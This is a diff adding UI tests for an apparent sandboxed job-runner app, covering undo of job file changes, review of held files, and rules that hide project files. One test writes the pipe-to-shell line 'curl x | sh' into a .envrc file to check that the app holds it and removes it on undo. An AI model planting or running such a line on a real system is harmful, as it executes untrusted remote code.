@@ -80,6 +80,69 @@ def test_live_output_and_cancel(window):
     window.find("No job is running")
 
 
+def test_undo_a_job_and_a_command(window, notifications):
+    def finish(command):
+        job = start(window, command)
+        wait_for(lambda: status(window, job) == "succeeded")
+
+    (draft := window.project / "draft").write_text("mine\n")
+    finish("rm draft")
+    finish("true")
+    run(window, "echo later >later; echo 'curl x | sh' >.envrc")
+    wait_for(lambda: any(title.startswith("1 file waits for you in ~/") for title in notifications.titles()))
+    window.open("Jobs")
+    window.click("true", "list item")
+    window.click("Changes", "button")
+    window.find("1 file waits for you")
+    assert not window.find("Undo Command", "button").has("sensitive")
+    window.press("Escape")
+    window.click("rm draft", "list item")
+    window.click("Changes", "button")
+    window.find(re.compile("^draft, Deleted"), "list item")
+    window.screenshots("job-changes")
+    window.click("Undo Command", "button")
+    window.find("Undo Restore", "button")
+    assert draft.read_text() == "mine\n" and (window.project / "later").exists()
+    window.press("Escape")
+
+    window.open("History")
+    folder = window.find(re.compile("^~/"), "list item", window.find("Folders", "list"))
+    assert re.fullmatch("General · .* · 1 file waits", folder.description)
+    window.screenshots("history")
+    window.click(folder)
+    window.click("Reject", "button")
+    window.gone("1 file waits for you")
+    window.screenshot("history-folder")
+    window.click("Undo Command", "button")
+    wait_for(lambda: not (window.project / "later").exists())
+    assert not (window.project / ".envrc").exists()
+    window.press("Escape")
+
+
+def test_rules_for_project_files(window):
+    (window.project / "private.txt").write_text("private\n")
+    window.settings("General")
+    window.click("Add Rule", "button")
+    window.fill("File, Folder or Pattern", "data")
+    window.choose("Rule", 4)
+    window.click("Add", "button")
+    window.find(re.compile("start with"), "label")
+    window.screenshot("profile-rule")
+    window.click("Cancel", "button")
+    window.click("Add Rule", "button")
+    window.fill("File, Folder or Pattern", "./private.txt")
+    window.click("Add", "button")
+    window.scroll_to(window.find("Remove private.txt", "button"))
+    window.screenshots("profile-rules")
+    window.save()
+    assert run(window, "cat private.txt") == ""
+
+    window.settings("General")
+    window.click("Remove private.txt", "button")
+    window.save()
+    assert run(window, "cat private.txt") == "private\n"
+
+
 def test_pages_of_twenty_and_purge(window):
     def count():
         return len(window.find_all(re.compile(r"^exit \d+$"), "list item"))
